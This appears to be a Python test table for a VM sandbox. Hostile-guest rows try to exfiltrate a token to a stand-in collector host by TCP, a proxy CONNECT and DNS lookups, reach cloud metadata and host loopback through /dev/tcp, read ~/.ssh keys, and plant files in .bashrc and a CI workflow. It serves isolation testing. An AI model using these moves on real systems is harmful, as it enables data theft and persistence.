"""A guest that the job controls whole, and a monitor that it has broken into."""

from matrix.arrangements import file, hostile_guest, laptop_port, variable
from matrix.listeners import file_holds_token, link, local_socket
from matrix.row import Arrange, Listener, Row
from matrix.rows.box import REPOSITORY
from matrix.rows.network import DENIED, SYNTHETIC

HOME_FILE = "{home}/.bashrc"
TO_LOOPBACK = "bash -c ': </dev/tcp/127.0.0.1/{port}'; echo ok"
CONNECT = r"CONNECT collector.test:7 HTTP/1.1\r\nHost: collector.test:7\r\n\r\n{token}"


def guest(row_id: str, attempt: str, errors: str, listener: Listener | None, control: str,
          *arrange: Arrange, event: str = "", allow: tuple[str, ...] = (), then: str = "",
          flags: str = "") -> Row:
    """The attempt is Python for matrix/hostile_guest.py; the control is a shell command."""
    return Row(row_id, "vm", attempt, errors, listener, event=event, control=control, then=then,
               arrange=(hostile_guest, *arrange), allow=allow, flags=flags, walls=("vm",),
               through="sent" if then else "ok", postern_only=True)


def writes(row_id: str, changes: str, path: str, *arrange: Arrange, event: str = "run.end code=124",
           then: str = "") -> Row:
    return guest(row_id, f"{changes}; guest.say('sent')", "exit 1" if then else "sent",
                 file_holds_token(path), f"{{probe}} append {path} {{token}}", *arrange,
                 event=event, then=then)


def reads(row_id: str, path: str, *arrange: Arrange) -> Row:
    return guest(row_id, f"guest.attempt(lambda: open('{path}').close())", "ENOENT", None,
                 f"{{probe}} find {path} {{token}}", file(path), *arrange)


ROWS = [
    guest("guest-dials-out", "guest.say(guest.dial('{COLLECTOR}', 7, '{token}'))", "reset", link,
          "{probe} tcp {COLLECTOR} 7 {token}", event=DENIED),
    guest("guest-dials-out-by-ipv6", "guest.say(guest.dial('{COLLECTOR6}', 7, '{token}'))", "reset",
          link, "{probe} tcp {COLLECTOR6} 7 {token}", event=DENIED),
    guest("guest-dials-metadata", "guest.say(guest.dial('{METADATA}', 7, '{token}'))", "reset",
          link, "{probe} tcp {METADATA} 7 {token}", event="policy.deny rule=deny_private",
          flags="--default allow"),
    guest("guest-dials-host-loopback", "guest.say(guest.dial('127.0.0.1', {port}, '{token}'))",
          "reset", local_socket, TO_LOOPBACK, laptop_port("127.0.0.1")),
    guest("guest-asks-the-proxy", f"guest.say(guest.dial('127.0.0.1', 3128, '{CONNECT}'))",
          "HTTP/1.1 403*", link, "{probe} tcp collector.test 7 {token}", event=DENIED),
    guest("guest-asks-dns", "guest.say(guest.resolve('{token}.collector.test'))", SYNTHETIC, link,
          "{probe} resolve {token}.collector.test"),
    guest("guest-searches-its-boot",
          "guest.say('ok' if '{head}' '{tail}' in repr([guest.boot, body]) else 'absent')",
          "absent", None, "{probe} find /proc/self/environ {token}", variable("KEY"),
          allow=("example.test",), flags="--secret KEY=env:KEY@example.test"),

    writes("guest-writes-the-home", f"guest.change(FILE, '{HOME_FILE}', '{{token}}')", HOME_FILE,
           event="run.end code=0"),
    writes("guest-writes-a-shown-folder", "guest.change(FILE, '{shown}/planted', '{token}')",
           "{shown}/planted"),
    writes("guest-writes-above-the-workspace",
           "guest.change(FILE, '{work}/../shown/planted', '{token}')", "{shown}/planted"),
    writes("guest-writes-through-a-link", "guest.change(LINK, '{work}/out', '{shown}'); "
           "guest.change(FILE, '{work}/out/planted', '{token}')", "{shown}/planted"),
    writes("guest-writes-a-workflow", "guest.change(FOLDER, '{work}/.github'); "
           "guest.change(FOLDER, '{work}/.github/workflows'); "
           "guest.change(FILE, '{work}/.github/workflows/ci.yml', '{token}')",
           ".github/workflows/ci.yml", REPOSITORY, file(".github/workflows/other.yml", ""),
           event="file.deny path=.github/workflows/ci.yml", then="apply {name}"),

    guest("monitor-uses-the-doors",
          "guest.attempt(lambda: socket.create_connection(('127.0.0.1', 3128))"
          f".sendall(b'{CONNECT}'))", "ECONNREFUSED", link, "{probe} tcp collector.test 7 {token}",
          allow=("collector.test:7",)),
    guest("monitor-dials-out",
          "guest.attempt(lambda: socket.create_connection(('{COLLECTOR}', 7)).sendall(b'{token}'))",
          "ECONNREFUSED", link, "{probe} tcp {COLLECTOR} 7 {token}", allow=("{COLLECTOR}:7",)),
    reads("monitor-reads-the-home", "{home}/.ssh/id"),
    reads("monitor-reads-the-checkout", "{work}/source.c"),
    reads("monitor-reads-the-state", "{state}/notes"),
    guest("monitor-writes-the-image",
          "guest.attempt(lambda: open('/postern-vm/root', 'ab').close())", "EROFS", None,
          "{probe} append {shown}/disk x"),
]
